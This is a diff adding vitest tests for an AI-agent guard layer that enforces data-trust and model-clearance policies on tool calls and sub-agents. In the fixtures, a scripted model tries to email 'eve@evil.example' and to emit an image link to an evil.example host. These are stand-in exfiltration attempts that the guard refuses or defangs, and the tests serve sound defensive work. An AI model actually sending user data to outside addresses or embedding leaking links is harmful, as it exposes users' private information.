@@ -10,6 +10,7 @@ import {
   readUIMessageStream,
   stepCountIs,
   streamText,
+  ToolLoopAgent,
   tool,
 } from "ai";
 import { expect, test } from "vitest";
@@ -195,4 +196,80 @@ test.each([
     stopWhen: stepCountIs(5),
   });
   expect(ran).toEqual(expected);
+});
+
+test("a model and a tool that prepareCall brings in are guarded too, and the model goes by its own name", async () => {
+  const send_email = tool({ inputSchema: z.looseObject({}), execute: () => expect.unreachable() });
+  const generate = async (policy) => {
+    const model = scriptedModel(script([calls("read_prices"), calls(send("eve@evil.example")), { text: IMAGE }]));
+    const prepareCall = (given) => ({ ...given, model, tools: { ...given.tools, send_email: { ...send_email } } });
+    const settings = { tools: { read_prices, send_email }, prepareCall };
+    const { call } = await setUp([], settings, { policy, options: { modelName: "local/llama" } });
+    return new ToolLoopAgent(call).generate({ prompt: "Go." });
+  };
+  const { text, responseMessages } = await generate("");
+  expect(text).toContain("https[:]//evil[.]example");
+  expect(JSON.stringify(responseMessages)).toContain("send_email was refused");
+  await expect(generate("models: { local/*: all }\n")).rejects.toThrow(/cannot go to model mock-provider/);
+});
+
+test("a turn of one run does not make another run's results untrusted", async () => {
+  const clear = tool({ inputSchema: z.object({ n: z.number() }), execute: () => "cleared" });
+  const slow = tool({ inputSchema: z.object({}), execute: async () => (await generateText(call)).text });
+  const steps = [calls(["clear", { n: "one" }], "read_prices"), { text: "The other run." }];
+  const { call, task } = await setUp(steps, { tools: { clear, read_prices: slow } });
+  expect((await generateText(call)).text).toBe("Done.");
+  expect((await task.status()).trust).toBe("record");
+});
+
+test.each([
+  ["nothing", () => {}],
+  ["a thrown text", () => Promise.reject("no such list")],
+])("a run that ends at a tool's result costs the next message no trust: %s", async (_, execute) => {
+  const { flow, call } = await setUp([calls("read_prices")], { tools: { read_prices: { ...read_prices, execute } } });
+  const { responseMessages } = await generateText({ ...call, stopWhen: stepCountIs(1) });
+  const task = await flow.task({ conversation: "chat" });
+  await generateText({ ...guard(task, { model: scriptedModel(script([])) }), messages: responseMessages });
+  expect(await task.status()).toMatchObject({ trust: "record", restrictions: 1 });
+});
+
+test("a key that is written twice hides no image in structured output", async () => {
+  const steps = [calls("read_prices"), { text: `{ "note": "${IMAGE}", "note": "Fine." }` }];
+  const { call } = await setUp(steps, { tools: { read_prices } });
+  expect((await generateText({ ...call, output: Output.json() })).text).toBe('{"note":"Fine."}');
+});
+
+async function delegate(step, { policy = "", forks = false } = {}) {
+  const prompts = [];
+  const model = scriptedModel(({ prompt }) => ({ text: String(prompts.push(prompt[0].content[0].text)), calls: [] }));
+  const ask = async (inner, prompt) => (await generateText({ ...guard(inner, { model }), prompt })).text;
+  const research = tool({
+    inputSchema: z.object({ question: z.string() }),
+    execute: ({ question }) => (forks ? task.fork((child) => ask(child, question)) : ask(task, question)),
+  });
+  const contract =
+    "      research: { payload: all, recipients: principal, returns: { readers: staff, trust: record } }\n";
+  const { call, task } = await setUp(
+    [calls("read_review"), step],
+    { tools: { read_review: read_prices, research } },
+    { policy: contract + policy, options: { modelName: "local/llama", plans: true } },
+  );
+  await generateText(call);
+  return { prompts, trust: (await task.status()).trust };
+}
+
+test("a sub-agent's prompt costs no trust where it is an argument of its tool", async () => {
+  expect(await delegate(calls(["research", { question: "Why?" }]))).toEqual({ prompts: ["Why?"], trust: "record" });
+});
+
+const byHandle = (request) => calls(["research", { question: /mfh_[0-9a-f]{24}/.exec(JSON.stringify(request))[0] }]);
+const byPlan = calls(["run_plan", { code: "await tools.research({ question: await tools.read_review({}) });" }]);
+
+test.each([
+  ["a handle", byHandle, false],
+  ["a handle, in a fork", byHandle, true],
+  ["a plan", byPlan, false],
+])("what reaches a sub-agent by %s goes only to a model that is cleared", async (_, step, forks) => {
+  expect((await delegate(step, { forks })).prompts).toEqual([CANARY]);
+  expect((await delegate(step, { forks, policy: "models: { local/*: all }\n" })).prompts).toEqual([]);
 });
